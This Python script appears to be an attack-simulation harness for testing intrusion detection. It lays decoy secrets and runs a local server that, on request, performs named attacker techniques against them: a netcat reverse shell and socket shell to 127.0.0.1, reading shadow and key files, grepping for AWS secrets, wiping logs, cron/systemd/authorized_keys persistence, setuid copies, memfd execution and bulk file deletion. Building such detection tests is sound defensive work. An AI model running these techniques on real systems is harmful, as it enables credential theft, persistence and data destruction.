#!/usr/bin/python3 -IS
"""A server that does its daily work, or one harmless stand-in, when a client names it.

`lay HOME` makes the decoys, `serve HOME PORT` serves, and `do HOME NAME` does one thing and ends.
Everything acts on the decoys in HOME, on the server's own children, or on the trial's ports.
"""

import ctypes
import os
import pty
import secrets
import shutil
import socket
import subprocess
import sys
from collections.abc import Callable
from contextlib import suppress
from pathlib import Path

BACKENDS, NEW_BACKEND, API_PORT, SSH_PORT, LINGER_OFFSET = range(9001, 9010), 9010, 6443, 2222, 100
NOBODY = 65534
_DECOYS = """etc/shadow etc/ssl/private/site.key deploy/.ssh/id_rsa deploy/.aws/credentials
    var/log/auth.log sys/fs/cgroup/release_agent"""
_FOLDERS = """data cache/pages segments generated public bin staging etc/cron.d etc/systemd/system
    etc/modules-load.d var/spool/cron/crontabs var/spool/cron/atjobs lib/python3/site-packages"""
# The numbers of calls on x86-64.
_PTRACE, _CAPSET, _SWAPON, _KEYCTL, _PERF, _FINIT_MODULE, _FSOPEN = (
    101,
    126,
    167,
    250,
    298,
    313,
    430,
)
_libc = ctypes.CDLL(None)


def _fill(folder: str, count: int, extension: str) -> None:
    for _ in range(count):
        Path(folder, secrets.token_hex(8) + extension).write_text("a decoy\n")


def _some(folder: str, count: int) -> list[Path]:
    return sorted(Path(folder).iterdir())[:count]


def _lay() -> None:
    for folder in _FOLDERS.split():
        Path(folder).mkdir(parents=True, exist_ok=True)
    for decoy in map(Path, _DECOYS.split()):
        decoy.parent.mkdir(parents=True, exist_ok=True)
        decoy.write_text("a decoy\n")
        decoy.chmod(0o600)
    _fill("data", 900 - len(_some("data", 900)), ".dat")
    _fill("cache/pages", 600 - len(_some("cache/pages", 600)), ".html")


def _connect(port: int) -> socket.socket:
    return socket.create_connection(("127.0.0.1", port))


def _compact(count: int) -> None:
    _fill("segments", count, ".seg")
    parts = _some("segments", count)
    Path("merged.db").write_bytes(b"".join(it.read_bytes() for it in parts))
    for part in parts:
        part.unlink()


def _work() -> None:
    for path in secrets.SystemRandom().sample(_some("data", 900), 10):
        path.write_bytes(path.read_bytes())
    _fill("generated", 10, ".py")
    _fill("generated", 10, ".txt")
    _fill("cache/pages", 10, ".html")
    for port in BACKENDS:
        _connect(port).close()
    with open("var/log/auth.log", "a") as log:
        log.write("a request\n")


def _run(*words: object, **options: object) -> None:
    quiet = dict.fromkeys(("stdin", "stdout", "stderr"), subprocess.DEVNULL) | options
    subprocess.run(list(map(str, words)), check=False, timeout=60, **quiet)  # type: ignore[call-overload]


def _in_child(work: Callable[[], object], *, as_nobody: bool = False) -> None:
    if not (child := os.fork()):
        with suppress(OSError):
            if as_nobody and not os.getuid():
                os.setuid(NOBODY)
        with suppress(OSError):
            work()
        os._exit(0)
    os.waitpid(child, 0)


def _call(number: int, *arguments: object, as_nobody: bool = False) -> None:
    _in_child(lambda: _libc.syscall(number, *arguments), as_nobody=as_nobody)


def _on_terminal(*, as_nobody: bool = False) -> None:
    keyboard, terminal = pty.openpty()
    os.write(keyboard, b"exit\n")
    _in_child(lambda: _run("sh", stdin=terminal, cwd="/"), as_nobody=as_nobody)
    os.close(keyboard)
    os.close(terminal)


def _attach() -> None:
    with subprocess.Popen(["cat"], stdin=subprocess.PIPE) as child:
        _libc.syscall(_PTRACE, 0x4206, child.pid, 0, 0)


def _copy(to: str, mode: int = 0o755, program: str = "/usr/bin/true") -> str:
    Path(to).unlink(missing_ok=True)
    shutil.copyfile(program, to)
    os.chmod(to, mode)
    return os.path.abspath(to)


def _drop(program: str = "/usr/bin/true") -> str:
    """A new program. In the container, it is in the writable layer."""
    folder = "/opt" if os.path.exists("/run/.containerenv") else "bin"
    return _copy(f"{folder}/dropped", program=program)


def _run_from_memory() -> None:
    file = os.memfd_create("decoy", 0)
    os.write(file, Path("/usr/bin/true").read_bytes())
    _in_child(lambda: os.execve(file, ["decoy"], {}))
    os.close(file)


def _shell_on_socket() -> None:
    with _connect(NEW_BACKEND) as peer:
        _run("sh", stdin=peer)


def _link(make: Callable[[str, str], None]) -> None:
    Path("public/notes.txt").unlink(missing_ok=True)
    make(os.path.abspath("etc/shadow"), "public/notes.txt")


def _write(path: str) -> None:
    Path(path).unlink(missing_ok=True)
    Path(path).write_text("# a decoy\n")


def _move_into_place(path: str) -> None:
    shutil.rmtree(path, ignore_errors=True)
    os.mkdir("staging/new")
    _write("staging/new/extra")
    os.rename("staging/new", path)


def _write_script(extension: str) -> str:
    Path(path := f"generated/{secrets.token_hex(8)}{extension}").write_text("# a decoy\n")
    return path


def _linger() -> None:
    """Start a program that listens, and delete its file."""
    listen = f"import socket; socket.create_server(('127.0.0.1', {PORT + LINGER_OFFSET})).accept()"
    program = _drop("/usr/bin/python3")
    subprocess.Popen([program, "-ISc", listen], env={"PYTHONHOME": "/usr"})
    os.unlink(program)


_CAPABILITIES = (ctypes.c_uint32 * 2)(0x20080522, 0), (ctypes.c_uint32 * 6)(*[1] * 6)
_SOFTWARE_CLOCK = (ctypes.c_uint32 * 32)(1, 128)

DEEDS: dict[str, Callable[[], object]] = {
    "lay": _lay,
    "work": _work,
    "compact": lambda: _compact(50),
    "compact more": lambda: _compact(150),
    "sweep": lambda: list(map(os.unlink, _some("cache/pages", 600))),
    "traverse": lambda: Path("public/../etc/shadow").read_bytes(),
    "read key": lambda: Path("etc/ssl/private/site.key").read_bytes(),
    "cat shadow": lambda: _run("cat", "etc/shadow"),
    "shell": lambda: _run("sh", "-c", "id; id"),
    "system shell": lambda: _on_terminal(as_nobody=True),
    "terminal": _on_terminal,
    "api": lambda: _connect(API_PORT).close(),
    "netcat": lambda: _run("nc.traditional", "-e", "/bin/sh", "127.0.0.1", NEW_BACKEND),
    "search keys": lambda: _run("grep", "-r", "BEGIN PRIVATE", "deploy/.ssh"),
    "empty log": lambda: Path("var/log/auth.log").write_text(""),
    "shred": lambda: _run("shred", "-n1", _write_script(".txt")),
    "symlink": lambda: _link(os.symlink),
    "hard link": lambda: _link(os.link),
    "packets": lambda: socket.socket(socket.AF_PACKET, socket.SOCK_RAW, 0).close(),
    "socket shell": _shell_on_socket,
    "module": lambda: _call(_FINIT_MODULE, -1, b"", 0, as_nobody=True),
    "disk": lambda: os.close(os.open("/dev/vda", os.O_RDONLY)),
    "release agent": lambda: _write("sys/fs/cgroup/release_agent"),
    "attach": _attach,
    "trace me": lambda: _call(_PTRACE, 0, 0, 0, 0),
    "aws": lambda: _run("grep", "-r", "aws_secret", "deploy/.aws"),
    "shm": lambda: _run(_copy(f"/dev/shm/decoy-{Path.cwd().name}")),
    "drop": lambda: _run(_drop()),
    "ssh port": lambda: _connect(SSH_PORT).close(),
    "memfd": _run_from_memory,
    "ssh key": lambda: _write("deploy/.ssh/authorized_keys"),
    "cron.d": lambda: _write("etc/cron.d/refresh"),
    "crontab": lambda: _write("var/spool/cron/crontabs/deploy"),
    "unit": lambda: _write("etc/systemd/system/refresh.service"),
    "setuid": lambda: _copy("bin/copy", 0o4700),
    "drop-in folder": lambda: _move_into_place("etc/systemd/system/web.service.d"),
    "cron folder": lambda: _move_into_place("etc/cron.hourly"),
    "at": lambda: _write("var/spool/cron/atjobs/a0000101c0ffee"),
    "pth": lambda: _write("lib/python3/site-packages/extra.pth"),
    "modules-load": lambda: _write("etc/modules-load.d/extra.conf"),
    "overwrite": lambda: [it.write_text("lost\n") for it in _some("data", 300)],
    "delete": lambda: list(map(os.unlink, _some("data", 300))),
    "read all": lambda: [it.read_bytes() for it in _some("data", 900)],
    "include": lambda: Path(_write_script(".py")).read_text(),
    "give to sh": lambda: _run("sh", _write_script(".txt")),
    "tenth port": lambda: _connect(NEW_BACKEND).close(),
    "fsopen": lambda: _call(_FSOPEN, b"tmpfs", 0),
    "keyctl": lambda: _call(_KEYCTL, 1, 0),
    "perf": lambda: _call(_PERF, _SOFTWARE_CLOCK, 0, -1, -1, 0),
    "capset": lambda: _call(_CAPSET, *_CAPABILITIES, as_nobody=True),
    "setgid": lambda: _in_child(lambda: os.setgid(4), as_nobody=True),
    "swapon": lambda: _call(_SWAPON, b"absent", 0, as_nobody=True),
    "linger": _linger,
}


def _do(name: str) -> bytes:
    try:
        DEEDS[name]()
    except PermissionError:
        return b"refused"
    except (OSError, subprocess.SubprocessError) as error:
        return repr(error).encode()
    return b"done"


if __name__ == "__main__":
    mode, home, *rest = sys.argv[1:]
    os.makedirs(home, exist_ok=True)
    os.chdir(home)
    if mode != "serve":
        print(_do(rest[0] if rest else mode).decode())
        sys.exit()
    PORT = int(rest[0])
    with socket.create_server(("127.0.0.1", PORT)) as server:
        while True:
            with server.accept()[0] as client:
                client.sendall(_do(client.recv(100).decode()))
